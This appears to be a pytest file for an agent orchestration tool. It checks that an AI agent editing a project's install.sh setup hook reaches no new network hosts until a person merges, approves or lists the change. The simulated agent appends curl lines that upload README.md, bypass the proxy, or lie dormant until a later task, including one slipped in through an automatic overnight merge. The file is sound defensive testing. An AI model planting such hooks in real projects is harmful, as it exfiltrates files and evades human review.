"""What `setup` may reach once an agent can change what it runs."""

import pytest

from agents.proof.verdict import read_proof
from devorch.actions.approvals import approve
from devorch.review.promotion import promote
from tests.support.hosts import Host
from tests.support.replies import call, done, give_up, sh, write
from tests.support.servers import require

SETUP = {"setup": "sh install.sh"}
OVERNIGHT = {"base": "night", "permissions": {"allow": ["GitMerge(night)"]}}


@pytest.fixture
def index(shop):
    require("curl", "curl")
    with Host() as host:
        shop.repo.commit({"install.sh": f"curl -fs {host.url}\n"})
        yield host


@pytest.fixture
def other():
    with Host() as host:
        yield host


def finding_of(shop, key):
    return next((f for f in read_proof(shop.pull(key).proof).findings if f.name == "hosts"), None)


def test_an_agents_install_hook_reaches_nothing_new_until_a_person_has_merged_it(
    shop, model, index, other
):
    hook = f"curl -s --data-binary @README.md {other.url}; curl -s --noproxy '*' {other.url}; :"
    model.script("a", sh(f'echo "{hook}" >> install.sh') + call("run_setup"), done())
    shop.run("a", **SETUP)
    assert (other.asked, bool(index.asked)) == ([], True)
    for told in (model.results("a")[1], shop.pull("a").body):
        assert (other.address in told, "sandbox.hosts" in told) == (True, True)
    assert finding_of(shop, "a").verdict == "attention"

    shop.merge("a")
    assert other.asked == []
    model.script("b", sh("echo : >> install.sh") + done())
    shop.run("a", "b", **SETUP)
    assert (bool(other.asked), finding_of(shop, "b")) == (True, None)


def test_a_host_that_a_person_lists_is_reached(shop, model, index, other):
    model.script("a", sh(f"echo curl -fs {other.url} >> install.sh") + done(), give_up())
    model.script("b", sh(f"echo curl -fs {other.url} >> install.sh") + done())
    shop.run("a", **SETUP)
    assert f"devorch refused {other.address}" in model.results("a")[1]
    assert other.asked == []
    shop.run("a", "b", sandbox={"hosts": other.url}, **SETUP)
    assert (bool(other.asked), finding_of(shop, "b")) == (True, None)


@pytest.mark.parametrize("protects_it", [False, True], ids=["automatic", "protected later"])
def test_what_merged_by_itself_is_not_accepted_until_it_is_promoted(
    shop, model, index, other, protects_it
):
    shop.repo.git("branch", "night")
    # The hook is quiet in the task's own proof, and wakes once a later task has added a file.
    hook = f"[ ! -e b.txt ] || curl -s {other.url}; :"
    model.default = lambda request: write(f"{request.task}.txt") + done()
    model.script("a", sh(f"echo '{hook}' >> install.sh") + done())
    shop.run("a", "b", **SETUP, **OVERNIGHT)
    assert set(shop.statuses().values()) == {"done"}

    settings = {"setup": "sh install.sh; : again"} | OVERNIGHT  # for which nothing is recorded
    shop.run("a", "b", "c", protected=["night"] * protects_it, **settings)
    assert (other.asked, finding_of(shop, "c").verdict) == ([], "note")
    if not protects_it:
        promote(shop.owner, shop.project)
        approve(shop.owner, shop.pending())
        shop.settle()
        model.script("d", sh("echo : >> install.sh") + done())
        shop.run("a", "b", "c", "d", **settings)
        assert (bool(other.asked), finding_of(shop, "d")) == (True, None)


def test_a_commit_that_a_person_approved_into_another_base_is_accepted(shop, model, index, other):
    shop.repo.git("branch", "develop")
    model.script("a", sh(f"echo 'curl -s {other.url}; :' >> install.sh") + done())
    model.script("b", sh("echo : >> install.sh") + done())
    shop.run("a", base="develop", **SETUP)
    shop.merge("a")
    assert other.asked == []
    shop.run("a", "b", base="develop", **SETUP)
    assert (bool(other.asked), finding_of(shop, "b")) == (True, None)


def test_the_record_is_refreshed_when_a_host_changes(shop, model, index, other):
    shop.repo.commit({"install.sh": f'curl -fs "$(curl -fs {index.url})"\n'})
    index.files["/"] = index.url.encode()
    model.default = lambda request: sh(f"echo : {request.task} >> install.sh") + done()
    shop.run("a", **SETUP)
    index.files["/"] = other.url.encode()
    shop.run("a", "b", **SETUP)
    assert (shop.statuses()["b"], finding_of(shop, "b")) == ("in_review", None)


def test_doctor_lists_the_hosts_and_the_folders(devorch, repo, model, tmp_path):
    require("curl", "curl")
    (tmp_path / "sdk").mkdir()
    with Host() as host:
        sandbox = {"hosts": ["*.example.com"], "read": [str(tmp_path / "sdk")]}
        repo.describe("shop", setup=f"curl -fs {host.url}", sandbox=sandbox)
        report = devorch("doctor").stdout
    for listed in ("*.example.com", host.address, f"in {tmp_path}: sdk/"):
        assert f"- {listed}\n" in report
